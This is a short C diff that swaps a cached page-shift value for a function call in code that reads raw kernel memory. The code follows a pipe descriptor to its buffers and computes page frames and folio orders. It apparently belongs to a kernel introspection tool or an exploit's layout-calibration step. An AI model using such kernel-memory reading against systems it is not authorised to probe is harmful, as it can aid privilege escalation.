@@ -46,7 +46,7 @@ int try_layout(void *ctx UNUSED)
     if (lookup.state != ENTRY_PRESENT)
         return false;
     calibration.frame = lookup.frame;
-    calibration.first_word = read_word(layout.direct_map + (lookup.frame << layout.page_shift));
+    calibration.first_word = read_word(layout.direct_map + (lookup.frame << page_shift()));
     return true;
 }
 
@@ -57,7 +57,7 @@ int check_tail_page(void *ctx UNUSED)
     __u64 pipe = READ_POINTER(file, file_of_descriptor(calibration.pipe_fd), private_data);
     __u64 list = READ_POINTER(pipe_inode_info, pipe, bufs);
     /* The top byte of a pointer may be a tag. */
-    __u64 frame = (((list | 0xffULL << 56) - layout.direct_map) >> layout.page_shift) + 1;
+    __u64 frame = (((list | 0xffULL << 56) - layout.direct_map) >> page_shift()) + 1;
     __u64 tail = page_of_frame(frame);
     __u64 head = folio_of(tail, read_word(tail + sizeof(__u64)));
     __u32 order = folio_order(head, page_flags(head));
